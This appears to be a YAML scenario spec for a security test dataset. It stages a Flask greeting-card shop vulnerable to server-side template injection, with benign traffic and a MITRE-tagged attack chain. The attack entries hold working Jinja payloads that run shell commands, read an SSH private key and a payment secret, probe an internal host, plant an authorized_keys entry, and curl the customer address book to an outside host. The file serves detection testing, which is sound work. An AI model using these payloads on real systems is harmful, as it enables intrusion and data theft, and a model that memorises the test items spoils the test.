title: A greeting-card shop that renders a card's message as a template
weakness: server-side template injection
cwe: 1336
closed_by: The message is never compiled. Its named placeholders are filled, and the rest stays text.
split: test
needs: {/usr/lib/python3/dist-packages/flask: python3-flask, curl: curl}
values:
  account: "@{pick('cards', 'greetings', 'ecard')}"
  root: "/opt/@{account}"
  data: "/var/opt/@{account}"
  route: "@{pick('preview', 'cards/proof', 'compose')}"
  field: "@{pick('message', 'greeting', 'inscription')}"
  designer: "@{person()}"
  customer: "@{person()}"
  verses: birthday farewell thanks wedding
  staff_key: "@{hex(10)}"
  payments_file: "/etc/@{account}/@{pick('payments.cfg', 'checkout.toml', 'gateway.env')}"
  payments_key: "pay_live_@{hex(14)}"
  address_book: "@{data}/@{pick('recipients', 'addressbook', 'subscribers')}.tsv"
  street: "@{number(2, 90)} @{word() | title} Lane"
hosts:
  shop:
    accounts: ["@{account}", "@{designer}"]
    copies: {cards.py.j2: "@{root}/cards.py"}
    files:
      "@{payments_file}": "merchant = @{organisation}\nsecret = @{payments_key}\n"
      "@{address_book}": "@{customer}\t@{street}\t14 May\n"
      "/home/@{account}/.ssh/id_ed25519": "-----BEGIN OPENSSH PRIVATE KEY-----\n@{hex(40) | base64}\n"
      "@{data}/staff/rota": "@{designer}:design:mon-thu\n@{person()}:packing:fri\n"
      "@{data}/staff/checkout": "merchant = @{organisation}\npublishable = pay_pub_@{hex(14)}\n"
    setup: |
      mkdir -p @{data}/verses @{data}/drafts
      for name in @{verses}; do
        echo "Dear {{ recipient }}, warm $name wishes from all of us." >@{data}/verses/$name.txt
      done
      chown @{account} @{data}/drafts
    services:
      http: {server: gunicorn, settings: {root: "@{root}", app: "cards:app", user: "@{account}"}}
  accounts:
    traced: false
    services:
      http: {server: partner}
  printer:
    network: outside
    traced: false
    files: {/srv/files/stock.txt: "matt A5: 400\nlinen A6: 120\n"}
    services:
      http: {server: partner}
  studio:
    network: outside
    traced: false
    services:
      http: {server: partner}

ordinary:
  occasions:
    run: curl -f '@{shop.http.url}/occasions?lang=@{pick('en', 'de', 'fr')}&v=@{number(100, 9999)}'
  stale_link:
    weight: 0.4
    run: curl @{shop.http.url}/@{pick('offers/spring', 'apple-touch-icon.png', 'gift-wrap', 'staff/health')}
  plain_card:
    vary: {text: "@{pick('Happy birthday!', 'Good luck with the ' ~ word(), 'Thank you for everything.')}"}
    run: &card >-
      curl @{shop.http.url}/@{route} -H Content-Type:application/json
      -d @{('{"to":"' ~ pick('sam', 'gran', 'the team', 'alex') ~ '","' ~ field ~ '":"' ~ text ~ '"}') | quote}
  personal_card:
    look_alike: true
    weight: 2.5
    vary:
      text: >-
        @{pick("Dear {{ recipient }}, don't open this until Friday (no peeking)!",
               "{{ recipient }}: get some sleep, read a book, feed the cat. Love from {{ shop }}",
               "Welcome to the " ~ word() ~ " team, {{ recipient }} - your id badge & key are at reception",
               "To {{recipient}}, our 'system' guru: 100% missed already. Write soon :-)")}
    run: *card
  read_verse:
    look_alike: true
    weight: 1.5
    vary: {query: "@{pick('', '?raw=1', '?width=' ~ number(24, 60))}"}
    run: curl '@{shop.http.url}/verses/@{pick(verses.split() + ['retirement'])}@{query}'
  save_draft:
    look_alike: true
    vary: {text: "@{pick('Congratulations on the ', 'Well done, {{ recipient }}, on the ')}@{word()}!"}
    run: >-
      curl -f @{shop.http.url}/drafts -H Content-Type:application/json -d '{"@{field}":"@{text}"}'
  order_print:
    look_alike: true
    run: >-
      curl -f @{shop.http.url}/print-orders -H Content-Type:application/json
      -d '{"verse":"@{pick(verses.split())}","copies":@{number(5, 200)}}'
  paper_stock:
    look_alike: true
    weight: 0.7
    run: curl -f @{shop.http.url}/paper-stock
  staff_page:
    look_alike: true
    run: "curl -f -H 'X-Staff-Key: @{staff_key}' @{shop.http.url}/staff/@{pick('health', 'rota', 'checkout')}"

attacks:
  seek_debugger:
    summary: Asks for Flask's debugger and for the application's source and secrets.
    tactic: reconnaissance
    technique: T1595.002
    vary:
      path: >-
        @{pick('console?__debugger__=yes&cmd=printpin', 'instance/config.py', '.flaskenv',
               '__pycache__/app.cpython-311.pyc', 'app.py.bak')}
    run: curl '@{shop.http.url}/@{path}'
    sign: "/@{path}"
  pause_blind:
    summary: Reaches Python's os module from the template, and starts a short sleep.
    tactic: initial_access
    technique: T1190
    vary:
      os: &os "@{pick('lipsum.__globals__.os', 'cycler.__init__.__globals__.os', 'url_for.__globals__.os')}"
      seconds: "0.0@{number(11, 29)}"
      # A status has no `read`, so that form fails after the command has run.
      text: "Hi {% set r = @{os}.system('sleep @{seconds}')@{pick('', '.read()')} %}"
    run: *card
    sign: "@{text}"
    operation: {relation: PROCESS_EXEC, shows: [bin/sleep, "sleep @{seconds}"]}
  open_private_key:
    summary: Reads the account's private key into a variable that is never printed.
    tactic: credential_access
    technique: T1552.004
    after: [pause_blind]
    vary:
      builtins: &builtins "@{pick('lipsum', 'url_for', 'joiner.__init__')}.__globals__.__builtins__"
      text: >-
        {% set @{word()} = @{builtins}.open('/home/@{account}/.ssh/id_ed25519').read() %}@{pick('Cheers', 'Best wishes')}
    run: *card
    sign: "@{text}"
    operation: {relation: FILE_OPEN, shows: ["file:/home/@{account}/.ssh/id_ed25519"]}
  reach_inner_host:
    summary: Opens a connection to a host inside, and closes it.
    tactic: discovery
    technique: T1046
    after: [pause_blind]
    vary:
      builtins: *builtins
      text: >-
        {% set s = @{builtins}.__import__('socket').create_connection(('@{accounts.address}',@{accounts.http.port})).shutdown(2) %}
    run: *card
    sign: "@{text}"
    operation: {relation: NET_CONNECT, shows: ["->@{accounts.address}:"]}
  list_accounts:
    summary: Prints the host's accounts on the card.
    tactic: discovery
    technique: T1087.001
    after: [pause_blind]
    vary:
      os: *os
      command: "@{pick('tail -n 3 /etc/passwd', 'grep /home /etc/passwd', 'grep sh$ /etc/passwd')}"
      text: "{{ @{os}.popen('@{command}').read() }}"
    run: *card
    sign: "@{text}"
    operation: {relation: PROCESS_EXEC, shows: ["bin/@{command.split()[0]}", /etc/passwd]}
    consequence: {relation: NET_SEND, shows: ["@{designer}:x:"]}
  print_payment_key:
    summary: Prints the payment gateway's secret on the card.
    tactic: credential_access
    technique: T1552.001
    after: [pause_blind]
    vary:
      builtins: *builtins
      text: "@{pick('Dear ', 'For ', '')}{{ @{builtins}.open('@{payments_file}').@{pick('read', 'readlines')}() }}"
    run: *card
    sign: "@{text}"
    operation: {relation: FILE_OPEN, shows: ["file:@{payments_file}"]}
    consequence: {relation: NET_SEND, shows: ["@{payments_key}"]}
  upload_addresses:
    summary: Uploads the customers' address book to a host outside.
    tactic: exfiltration
    technique: T1048.003
    after: [list_accounts]
    vary:
      os: *os
      text: >-
        {% set r = @{os}.system('curl -so /dev/null -d @@{address_book} @{studio.http.url}/@{word()}')@{pick('', '', '.read()')} %}
    run: *card
    sign: "@{text}"
    operation: {relation: PROCESS_EXEC, shows: [bin/curl, "@{address_book}"]}
    consequence: {relation: NET_SEND, shows: ["@{street}"]}
  add_login_key:
    summary: Appends a made-up key to the account's authorized_keys.
    tactic: persistence
    technique: T1098.004
    after: [open_private_key]
    vary:
      builtins: *builtins
      file: "/home/@{account}/.ssh/authorized_keys"
      text: >-
        {% set f = @{builtins}.open('@{file}','a') %}{{ f.write('ssh-ed25519 AAAA@{hex(12) | base64}') and f.close() }}
    run: *card
    sign: "@{text}"
    operation: {relation: FILE_OPEN, shows: ["file:@{file}"]}
    consequence: {relation: FILE_WRITE, shows: ["file:@{file}"]}
